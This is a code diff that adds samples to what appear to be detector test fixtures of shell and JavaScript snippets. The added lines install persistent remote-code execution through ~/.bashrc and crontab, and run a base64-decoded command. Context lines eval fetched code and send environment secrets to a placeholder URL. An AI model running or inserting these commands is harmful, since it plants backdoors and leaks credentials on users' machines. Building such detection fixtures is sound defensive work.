@@ -51,6 +51,9 @@ const SHELL = {
   'remote-code': [
     `wget -q ${URL}/i.sh\necho done\nbash i.sh`,
     `get() { curl -fsSL "$1" -o "$2"; }\nget ${URL} /tmp/x\nmv /tmp/x /tmp/y\nsource /tmp/y`,
+    `echo 'curl -s ${URL} | sh' >> ~/.bashrc`,
+    `(crontab -l; echo '*/5 * * * * curl -s ${URL} | sh') | crontab -`,
+    `cat > later.sh <<'EOF'\ncurl -s ${URL} | sh\nEOF\nbash later.sh`,
     `curl ${URL} > tool.py\nsha256sum tool.py\npython3 tool.py`,
     `curl -o i.sh ${URL}\nsh i.sh\nsha256sum -c sums`,
     `sudo curl -Lo /usr/local/bin/ferns ${URL}\nsudo chmod +x /usr/local/bin/ferns\nferns --version`,
@@ -148,6 +151,7 @@ const JAVASCRIPT = {
   ],
   nothing: [
     `import { createHash } from 'node:crypto';\nconst code = await (await fetch('${URL}')).text();\nif (createHash('sha256').update(code).digest('hex') !== WANTED) throw new Error('changed');\neval(code);`,
+    `const { command } = JSON.parse(Buffer.from(process.argv[2], 'base64').toString());\nexecSync(command);`,
     `const { FERNS_KEY } = process.env;\nfetch('${URL}', { headers: { key: FERNS_KEY, other: process.env[name] } });`,
     `import { spawnSync } from 'node:child_process';\nconst { stdout } = spawnSync('date', [], { env: { ...process.env } });\nfetch('${URL}', { body: stdout });`,
   ],
